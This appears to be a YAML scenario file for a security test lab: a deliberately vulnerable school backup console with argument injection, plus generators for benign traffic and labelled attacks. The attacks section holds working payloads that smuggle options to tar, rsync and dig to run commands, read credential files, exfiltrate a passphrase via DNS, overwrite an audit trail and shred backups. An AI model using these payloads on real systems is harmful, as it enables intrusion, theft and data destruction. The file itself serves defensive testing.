title: A school's backup console that lets names pass as options to tar, rsync and dig
weakness: argument injection
cwe: 88
closed_by: Names follow `--` for tar, `./` for rsync and `-q` for dig, so that none is read as an option.
split: train
needs:
  /usr/lib/python3/dist-packages/flask: python3-flask
  tar: tar
  rsync: rsync
  dig: bind9-dnsutils
attack_count: 80
pace_ms: 38
values:
  shares: "/srv/@{pick('shares', 'campus', 'school')}"
  snapshots: "/var/backups/@{pick('snapshots', 'nightly')}"
  rehearse: "@{pick('rehearse', 'dry-run', 'selection/test')}"
  field: "@{pick('paths', 'items', 'include')}"
  zone: "@{organisation}.test"
  key_file: "/etc/vault/@{pick('repo.key', 'passphrase', 'unlock.secret')}"
  key: "@{word()}-@{word()}-@{hex(12)}"
  trail: "/var/lib/vault/@{pick('audit.trail', 'operator-history')}"
  documents: >-
    library/loans.csv science/lab-rota.txt office/term-dates--final.txt music/exec-summary.txt
    sports/checkpoint-map.txt
hosts:
  vault:
    accounts: [backup]
    copies: {vault.py.j2: /opt/vault/vault.py}
    files:
      /etc/resolv.conf: "nameserver @{resolver.address}\n"
      /etc/vault/targets.list: "offsite.@{zone}\n"
      /etc/vault/library.set: "library/loans.csv\n"
      /etc/vault/science.set: "science/lab-rota.txt\n"
      "@{key_file}": "@{key}\n"
      /home/backup/.netrc: "machine offsite login backup password @{hex(12)}\n"
      /home/backup/.pgpass: "*:*:pupils:backup:@{hex(12)}\n"
      "@{trail}": "restore approved by @{person()}\n"
    setup: |
      mkdir -p @{snapshots}
      for name in @{documents}; do
        mkdir -p @{shares}/${name%/*}
        echo "kept by the ${name%/*} department" >@{shares}/$name
      done
      for term in autumn spring summer; do tar -cf @{snapshots}/$term.tar -C @{shares} .; done
      chown -R backup @{snapshots} @{trail}
    services:
      http: {server: gunicorn, settings: {root: /opt/vault, app: "vault:app", user: backup}}
  resolver:
    services:
      dns:
        server: dnsmasq
        settings:
          config: |
            host-record=offsite.@{zone},@{vault.address}
            host-record=tape-library.@{zone},@{host.address}
  ns:
    network: outside
    traced: false
    services:
      dns: {server: dnsmasq}
# dig names its threads by writing here.
housekeeping: [/proc/*/comm]

ordinary:
  schedule:
    run: curl -f '@{vault.http.url}/schedule?site=@{word()}'
  moved_page:
    weight: 0.3
    run: curl @{vault.http.url}/@{pick('help/restore', 'logo.svg', 'reports/last-night')}
  rehearse:
    weight: 1.5
    vary: {entries: "@{pick(documents.split())}|@{pick(pick(documents.split()), 'office/' ~ word() ~ ' - copy.txt')}"}
    run: &tar >-
      curl @{vault.http.url}/@{rehearse} --json @{{field: entries.split('|')} | tojson | quote}
  browse:
    look_alike: true
    vary: {entries: "@{pick(pick(documents.split()), 'science/' ~ word() ~ '=draft.txt')}"}
    run: &rsync >-
      curl @{vault.http.url}/browse --json @{{field: entries.split('|')} | tojson | quote}
  resolve_target:
    look_alike: true
    vary: {entries: "@{pick('offsite', 'tape-library', 'nas-' ~ hex(8))}.@{zone}"}
    run: &dig >-
      curl @{vault.http.url}/targets/resolve --json @{{'names': entries.split('|')} | tojson | quote}
  resolve_all:
    look_alike: true
    weight: 0.6
    run: curl -f -X POST @{vault.http.url}/targets/resolve-all
  list_targets:
    look_alike: true
    weight: 0.7
    run: curl -f @{vault.http.url}/targets
  snapshot:
    look_alike: true
    run: curl -f -X POST @{vault.http.url}/sets/@{pick('library', 'science')}/snapshot
  rehearse_gently:
    look_alike: true
    run: curl -f -X POST @{vault.http.url}/sets/@{pick('library', 'science')}/rehearse-gently

attacks:
  seek_archives:
    summary: Asks for archives and keys that may have been left in the web root.
    tactic: reconnaissance
    technique: T1595.003
    vary: {path: "@{pick('wwwroot.tar.gz', '.ssh/id_rsa', 'rsyncd.secrets', '.svn/entries', 'etc/shadow.bak')}"}
    run: curl @{vault.http.url}/@{path}
    sign: "/@{path}"
  tar_runs_sleep:
    summary: Passes tar a checkpoint action that only waits.
    tactic: initial_access
    technique: T1190
    vary:
      command: "sleep 0.0@{number(11, 25)}"
      entries: &checkpoint "@{pick(documents.split())}|--checkpoint=1|--checkpoint-action=exec=@{command}"
    run: *tar
    sign: "--checkpoint-action=exec=@{command}"
    operation: &started {relation: PROCESS_EXEC, shows: ["bin/@{command.split()[0]}", "@{command}"]}
  rsync_runs_shell:
    summary: Gives rsync a command in place of its remote shell. The output is lost in rsync.
    tactic: defense_evasion
    technique: T1202
    vary:
      command: "@{pick('id', 'whoami', 'groups')}"
      option: "@{pick('--rsh=', '-e')}sh -c @{command}"
      entries: "@{option}|localhost:@{word()}"
    run: *rsync
    sign: "@{option}"
    operation: *started
  tar_reads_secret:
    summary: Has tar read a file of passwords as its list of names. Its complaints are not returned.
    tactic: credential_access
    technique: T1552.001
    vary:
      file: "@{pick('/home/backup/.netrc', '/home/backup/.pgpass')}"
      entries: "@{pick('--files-from=', '-T')}@{file}"
    run: *tar
    sign: "@{entries}"
    operation: &opened {relation: FILE_OPEN, shows: ["file:@{file}"]}
  list_hosts:
    summary: Prints the known hosts through a checkpoint action.
    tactic: discovery
    technique: T1018
    after: [tar_runs_sleep]
    vary: {command: "@{pick('cat', 'head', 'sort')} /etc/hosts", entries: *checkpoint}
    run: *tar
    sign: "--checkpoint-action=exec=@{command}"
    operation: *started
    consequence: {relation: NET_SEND, shows: ["@{ns.address} @{ns.name}"]}
  dig_sends_key:
    summary: Has dig look up the backups' passphrase at a name server outside.
    tactic: exfiltration
    technique: T1048.003
    after: [list_hosts]
    vary:
      file: "@{key_file}"
      entries: "@@{ns.address}|-f@{file}@{pick('', '', '|+tries=1')}"
    run: *dig
    sign: "-f@{file}"
    operation: *opened
    consequence: {relation: NET_SEND, shows: ["@{key}"]}
  overwrite_trail:
    summary: Has tar write its listing over the record of what operators did.
    tactic: defense_evasion
    technique: T1070
    after: [tar_runs_sleep]
    vary: {file: "@{trail}", entries: "--index-file=@{file}|@{pick(documents.split())}"}
    run: *tar
    sign: "--index-file=@{file}"
    operation: *opened
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
  spoil_snapshot:
    summary: Overwrites a term's snapshot with zeros through a checkpoint action.
    tactic: impact
    technique: T1490
    after: [tar_runs_sleep]
    vary:
      file: "@{snapshots}/@{pick('autumn', 'spring', 'summer')}.tar"
      command: "shred -zn0 -s512 @{file}"
      entries: *checkpoint
    run: *tar
    sign: "--checkpoint-action=exec=@{command}"
    operation: *started
    consequence: {relation: FILE_WRITE, shows: ["file:@{file}"]}
